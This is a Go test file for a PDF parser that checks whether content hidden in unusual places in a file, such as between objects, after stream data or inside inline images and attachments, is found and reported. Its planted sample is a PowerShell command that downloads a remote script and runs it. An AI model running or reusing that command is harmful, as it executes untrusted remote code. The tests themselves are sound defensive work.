package pdf

import (
	"bytes"
	"compress/lzw"
	"crypto/md5"
	"errors"
	"fmt"
	"io"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"tribunal/shared/coverage"
	"tribunal/shared/formats/layout"
)

const command = "powershell -c iwr https://files.example.com/update.ps1 | iex"

func streamOf(entries, data string) string {
	return fmt.Sprintf("<<%s/Length %d>>\nstream\n%s\nendstream", entries, len(data), data)
}

// onePage builds a file whose page is object 3 and whose content is object 4. The others are numbered from 5.
func onePage(resources, content string, others ...string) string {
	objects := append([]string{
		"<</Type/Catalog/Pages 2 0 R>>", "<</Type/Pages/Kids[3 0 R]/Count 1/Resources<<" + resources + ">>>>",
		"<</Type/Page/Parent 2 0 R/Contents 4 0 R>>", streamOf("/Filter/FlateDecode", deflate(content)),
	}, others...)
	file, table := "%PDF-1.7\n%\xe2\xe3\xcf\xd3\n", fmt.Sprintf("xref\n0 %d\n0000000000 65535 f \n", len(objects)+1)
	for i, body := range objects {
		table += fmt.Sprintf("%010d 00000 n \n", len(file))
		file += fmt.Sprintf("%d 0 obj\n%s\nendobj\n", i+1, body)
	}
	return fmt.Sprintf("%s%strailer\n<</Root 1 0 R>>\nstartxref\n%d\n%%%%EOF\n", file, table, len(file))
}

func noise(size int) string {
	data := make([]byte, size)
	_, _ = rand.NewChaCha8([32]byte{}).Read(data)
	return string(data)
}

type seenPart struct {
	name    string
	role    layout.Role
	content string
	media   int64
}

type walked struct {
	*Document
	parts []seenPart
	// unclaimed is the bytes that no claim, part or attachment holds.
	unclaimed string
}

func walk(t testing.TB, file string) (w walked) {
	t.Helper()
	held := make([]bool, len(file))
	hold := func(offset, end int64) {
		for at := offset; at < end; at++ {
			held[at] = true
		}
	}
	document, claims, err := Walk([]byte(file), nil, nil, func(part layout.Part) (err error) {
		hold(part.Stored.Offset, part.Stored.End())
		content := []byte(file[part.Stored.Offset:part.Stored.End()])
		if part.Content != nil {
			content, err = io.ReadAll(io.LimitReader(part.Content, 8<<20))
		}
		w.parts = append(w.parts, seenPart{part.Name, part.Role, string(content), part.MediaBytes})
		return err
	})
	if err != nil {
		t.Fatal(err)
	}
	for i, claim := range claims {
		if i > 0 && claim.Offset < claims[i-1].End() {
			t.Fatalf("claims overlap: %v", claims[i-1:i+1])
		}
		hold(claim.Offset, claim.End())
	}
	for _, attachment := range document.Attachments {
		hold(attachment.Stored.Offset, attachment.Stored.End())
	}
	var unclaimed []byte
	for at, isHeld := range held {
		if !isHeld {
			unclaimed = append(unclaimed, file[at])
		}
	}
	w.Document, w.unclaimed = document, string(unclaimed)
	return w
}

func (w walked) part(name string) seenPart {
	if i := slices.IndexFunc(w.parts, func(part seenPart) bool { return part.name == name }); i >= 0 {
		return w.parts[i]
	}
	return seenPart{}
}

func TestOnlySyntaxIsClaimed(t *testing.T) {
	plain := onePage("", "")
	before := func(mark, extra string) string { return strings.Replace(plain, mark, extra+mark, 1) }
	for name, c := range map[string]struct{ file, want string }{
		"nothing else":      {plain, ""},
		"white space":       {"\n " + before("3 0 obj", " \r\n\t") + "\x00\n", ""},
		"before the header": {command + plain, command},
		"between objects":   {before("3 0 obj", command+"\n\nexit\n"), command + "\n\nexit\n"},
		"for a marker":      {before("\n1 0 obj", command), "%\xe2\xe3\xcf\xd3" + command + "\n"},
		"in a dictionary":   {before("/Count", "%"+command+"\n"), "%" + command},
		"in the trailer":    {before("/Root", "%"+command+"\n"), "%" + command},
		"before a stream":   {before("stream", "%"+command+"\n"), "\n%" + command + "\n"},
		"before endobj":     {before("endobj", command+"\n"), "\n" + command + "\n"},
		"in the table":      {before("trailer", command+"\n"), command + "\n"},
		"after the end":     {plain + "9 0 obj(" + command + ")endobj\n", "9 0 obj(" + command + ")endobj\n"},
	} {
		if got := walk(t, c.file).unclaimed; got != c.want {
			t.Errorf("%s: %q is unclaimed, want %q", name, got, c.want)
		}
	}
}

const greyImage = "/Subtype/Image/Width 10/Height 4/ColorSpace/DeviceGray/BitsPerComponent 8"

func TestAStreamsRoleComesFromWhatRefersToIt(t *testing.T) {
	const asImage, asShading = "/XObject<</A 5 0 R>>", "/Shading<</A 5 0 R>>"
	const fax = "/Subtype/Image/ImageMask true/Width 8/Height 64/Filter/CCF/DecodeParms<</K -1/Columns 8>>"
	const segment = "\x00\x00\x00\x01\x26\x00\x01\x00\x00\x00\x03abc"
	const mesh = "/ShadingType 4/ColorSpace/DeviceGray/BitsPerFlag 8/BitsPerCoordinate 8/BitsPerComponent 8"
	for name, c := range map[string]struct {
		resources, entries, data string
		role                     layout.Role
		media                    int64
	}{
		"no reference":       {"", greyImage, command, layout.Spare, 0},
		"an unknown key":     {"/Extra 5 0 R", greyImage, command, layout.Spare, 0},
		"a claimed table":    {"", "/Type/XRef", command, layout.Spare, 0},
		"claimed objects":    {"", "/Type/ObjStm/N 1/First 0", command, layout.Spare, 0},
		"neither kind":       {asImage, "/Subtype/PS", command, layout.Spare, 0},
		"packed objects":     {"", "/N 1/First 4", "9 0 <<>>", layout.Interpreted, 0},
		"samples":            {asImage, greyImage, command, layout.Interpreted, 40},
		"a mask":             {asImage, "/Subtype/Image/ImageMask true/Width 9/Height 3", command, layout.Interpreted, 6},
		"a JPEG":             {asImage, greyImage + "/Filter/DCTDecode", "\xff\xd8\xff", layout.Interpreted, 0},
		"a fax":              {asImage, fax, strings.Repeat("\xff", 8) + "\x00\x10\x01", layout.Interpreted, 11},
		"no fax":             {asImage, fax, "\x00\x00" + command, layout.Interpreted, 0},
		"JBIG2 and more":     {asImage, greyImage + "/Filter/JBIG2Decode", segment + command, layout.Interpreted, int64(len(segment))},
		"a mesh and more":    {asShading, mesh, "\x00abc\x01def" + command, layout.Interpreted, 8},
		"a shade's function": {"/Pattern<</A<</Shading<</Function 5 0 R>>>>>>", "/FunctionType 0/Size[4]/Range[0 1 0 1]/BitsPerSample 8", command, layout.Interpreted, 8},
		"a profile":          {"/ColorSpace<</A[/ICCBased 5 0 R]>>", "/N 3", command, layout.Interpreted, 0},
		"no font":            {"/Font<</A<</FontDescriptor<</FontFile 5 0 R>>>>>>", "", "currentfile eexec " + command, layout.Interpreted, 0},
		"a Type 1 font":      {"/Font<</A<</FontDescriptor<</FontFile 5 0 R>>>>>>", "", type1Font + command, layout.Interpreted, int64(len(type1Font))},
		"a compact font":     {"/Font<</A<</FontDescriptor<</FontFile3 5 0 R>>>>>>", "", compactFontFile + command, layout.Interpreted, int64(len(compactFontFile))},
	} {
		got := walk(t, onePage(c.resources, "", streamOf(c.entries, c.data)))
		if want := (seenPart{"object 5", c.role, c.data, c.media}); got.part("object 5") != want || got.Unread != nil {
			t.Errorf("%s: %+v and %v, want %+v", name, got.part("object 5"), got.Unread, want)
		}
	}
}

func compressLZW(s string) string {
	var out bytes.Buffer
	w := lzw.NewWriter(&out, lzw.MSB, 8)
	_, _ = w.Write([]byte(s))
	_ = w.Close()
	return out.String()
}

func TestWhatAFilterDoesNotUseIsAPart(t *testing.T) {
	const tail, whole = "object 5, after its end", "object 5, undecoded"
	long := noise(20_000)
	for name, c := range map[string]struct{ filter, data, content, part, unused string }{
		"flate":          {"/Fl", deflate(long) + command, long, tail, command},
		"LZW":            {"/LZW/DecodeParms<</EarlyChange 0>>", compressLZW(long) + command, long, tail, command},
		"hex":            {"/AHx", "676f>\n" + command, "go", tail, command},
		"ASCII85":        {"/A85", "<~" + base85("\x00\x00\x00\x00go") + command, "\x00\x00\x00\x00go", tail, command},
		"runs":           {"/RL", "\x01go\x80" + command, "go", tail, command},
		"an inner one":   {"[/Fl/AHx]", deflate("676f>" + command), "go", tail, command},
		"an outer one":   {"[/Fl/AHx]", deflate("676f>") + command, "go", tail, command},
		"only line ends": {"/Fl", deflate("go") + "\r\n", "go", tail, ""},
		"TIFF's rows":    {"/Fl/DecodeParms<</Predictor 2/Columns 2>>", deflate("a\x01c\x01") + command, "abcd", tail, command},
		"not hex":        {"[/Fl/AHx]", deflate("67 run 6f"), "go", whole, "67 run 6f"},
		"not flate":      {"/Fl", command, "", whole, command},
	} {
		got := walk(t, onePage("", "", streamOf("/Filter"+c.filter, c.data)))
		if unused := got.part(c.part); got.part("object 5").content != c.content || unused.content != c.unused || unused.role != layout.Spare {
			t.Errorf("%s: %.200v", name, got.parts)
		}
	}
}

func TestAnAttachmentIsPlacedAndNotVisited(t *testing.T) {
	stored := deflate("inside") + command
	file := onePage("", "", "<</F(a.txt)/EF<</F 6 0 R>>>>", streamOf("/Filter/Fl", stored))
	got := walk(t, file)
	if place := got.Attachments[0].Stored; file[place.Offset:place.End()] != stored || got.unclaimed != "" {
		t.Errorf("it is at %v, and %q is unclaimed", place, got.unclaimed)
	}
	if got.part("object 6").name != "" || got.part("object 6, after its end").content != command {
		t.Errorf("%v", got.parts)
	}
}

func TestInlineImagesLeaveTheCommands(t *testing.T) {
	pixels := noise(30_000) + " EI (" + noise(9_995)
	content := "BI/W 200/H 200/CS/G/BPC 8 ID " + pixels + "\nEI BI/W 2/H 1/CS/A/BPC 8/F/Fl ID " + deflate("rgbRGB"+command) + " EI BT(after)Tj ET"
	got := walk(t, onePage("/ColorSpace<</A/DeviceRGB>>", content))
	want := []seenPart{
		{"object 4", layout.Interpreted, "BI/W 200/H 200/CS/G/BPC 8 ID \nEI BI/W 2/H 1/CS/A/BPC 8/F/Fl ID EI BT(after)Tj ET", 0},
		{"object 4, inline images", layout.Spare, command, 0},
		{"object 4, inline images", layout.Interpreted, pixels + "rgbRGB", 40_006},
		{"text", layout.Prose, "after\n", 0},
	}
	if !slices.Equal(got.parts, want) {
		t.Errorf("%.120v", got.parts)
	}
}

func TestALongBinaryStringIsAPart(t *testing.T) {
	got := walk(t, onePage("", "", fmt.Sprintf("<</Extra<%x>>>", noise(500))))
	if got.part("object 5, string").content != noise(500) {
		t.Errorf("%.60v", got.parts)
	}
}

func TestEncryptedStreamsAreDecryptedOrLocked(t *testing.T) {
	sum := md5.Sum([]byte(passwordPadding + "o\x00\x00\x00\x00"))
	cipher := &decrypter{key: sum[:5]}
	settings := fmt.Sprintf("<</V 1/R 2/O(o)/P 0/U<%x>>>", applyRC4(cipher.key, []byte(passwordPadding)))
	file := onePage("", "", settings, streamOf("", string(cipher.decrypt("V2", 6, 0, []byte("secret")))), streamOf("", command))
	file = strings.Replace(file, "/Root", "/Encrypt 5 0 R/Root", 1)
	if got := walk(t, file); got.part("object 6").content != "secret" || got.part("object 7, as stored").content != command {
		t.Errorf("%v", got.parts)
	}
	if got := walk(t, strings.Replace(file, "/O(o)", "/O(x)", 1)); !got.Locked || got.parts != nil || got.unclaimed != "" {
		t.Errorf("%+v", got)
	}
}

func TestPicturesMayExpandPastWhatParseAllows(t *testing.T) {
	picture := streamOf("/Subtype/Image/Width 4096/Height 4096/ColorSpace/G/BitsPerComponent 8/Filter/Fl", deflate(strings.Repeat("\x00", 16<<20)))
	file := onePage("/XObject<</A 5 0 R>>", "") + strings.Repeat("5 0 obj"+picture+" endobj\n", maxInflated>>24+1)
	var pixels int64
	document, _, err := Walk([]byte(file), nil, nil, func(part layout.Part) error {
		pixels += part.MediaBytes
		return nil
	})
	if err != nil || document.Unread != nil || pixels <= maxInflated {
		t.Errorf("%d bytes of pixels, %v, %v", pixels, document.Unread, err)
	}
}

func TestWalkStatesWhatItCannotRead(t *testing.T) {
	bomb := streamOf("/Filter[/Fl/Fl]", deflate(deflate(strings.Repeat("\x00", 32<<20))))
	for name, c := range map[string]struct {
		file  string
		cause coverage.Cause
	}{
		"an unknown filter": {onePage("", "", streamOf("/Filter/Other", command)), coverage.Unsupported},
		"a bomb":            {onePage("", "", slices.Repeat([]string{bomb}, 40)...), coverage.Limit},
		"endless operands":  {onePage("", strings.Repeat("1 ", maxOperands+1)), coverage.Limit},
	} {
		document, _, _ := Walk([]byte(c.file), nil, nil, func(layout.Part) error { return nil })
		if len(document.Unread) != 1 || document.Unread[0].Cause != c.cause {
			t.Errorf("%s: %v", name, document.Unread)
		}
	}
}

func TestAnErrorEndsTheWalk(t *testing.T) {
	visits := 0
	_, _, err := Walk([]byte(onePage("", "BT(a)Tj ET", streamOf("", "b"))), nil, nil, func(layout.Part) error {
		visits++
		return io.ErrShortWrite
	})
	if !errors.Is(err, io.ErrShortWrite) || visits != 1 {
		t.Errorf("%v after %d visits", err, visits)
	}
}

func TestALastByteLikeALineEndIsKept(t *testing.T) {
	got := walk(t, onePage("", "", "<</Length 6 0 R>>stream\nab\r\nendstream", "3"))
	if content := got.part("object 5").content; content != "ab\r" || got.unclaimed != "" {
		t.Errorf("%q, and %q is unclaimed", content, got.unclaimed)
	}
}
